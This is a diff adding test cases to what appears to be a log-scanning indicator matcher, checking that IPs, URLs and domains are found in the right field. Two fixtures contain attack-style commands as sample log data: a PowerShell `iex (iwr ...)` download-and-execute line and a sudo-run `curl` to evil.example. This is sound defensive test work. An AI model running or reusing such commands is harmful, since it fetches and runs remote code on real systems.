@@ -161,6 +161,19 @@ describe('in the logs that parsers read', () => {
     ['no route to [2001:db8::7]:443.', values[1], 'message'],
     [`it fetched (${url}).`, url, 'message'],
     [{ message: `quarantined ${sha256}` }, sha256, 'message'],
+    [{ message: 'refused 203.0.113.7', hostname: 'elm' }, values[0], 'message'],
+    [{ message: 'refused 203.0.113.7', host: { ip: '10.0.0.5' } }, values[0], 'message'],
+    ['TCP_MISS/200 507 GET - DIRECT/203.0.113.7 text/html', values[0], 'message'],
+    [{ src: '10.0.0.5', 'x-forwarded-for': '10.0.0.1, 203.0.113.7' }, values[0], 'x-forwarded-for'],
+    [{ src: '10.0.0.5', remote: { ipAddressV4: '203.0.113.7' } }, values[0], 'remote.ipAddressV4'],
+    [{ http: { hostname: 'files.example', url: '/gate.php' } }, url, 'http.url'],
+    [{ RequestHost: 'files.example', RequestURI: '/gate.php' }, url, 'RequestURI'],
+    [sysmon(1, { CommandLine: `powershell iex (iwr '${url}')` }), url, 'process.command_line'],
+    [
+      syslog('sudo: bob : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/bin/curl http://evil.example/x'),
+      'evil.example',
+      'process.command_line',
+    ],
   ])('finds one in %j', (log, value, field) => {
     expect(hitsIn(log)).toEqual([[value, field]]);
   });
@@ -168,6 +181,8 @@ describe('in the logs that parsers read', () => {
   it.each([
     'version 1.203.0.113.7 of notevil.example and evil.example.org, at 203.0.113.77',
     `a longer digest ${md5}00`,
+    syslog('haproxy[1]: {Mozilla/5.0 Chrome/198.51.100.0 Edg/198.51.100.1}'),
+    'loaded Agent, Version=198.51.100.2',
     syslog('sshd[1]: Failed password for evil.example from 10.0.0.5 port 2 ssh2'),
     { user: { domain: 'evil.example' }, observer: { ip: '203.0.113.7' }, message: 'hello' },
   ])('finds none in %j', (log) => {
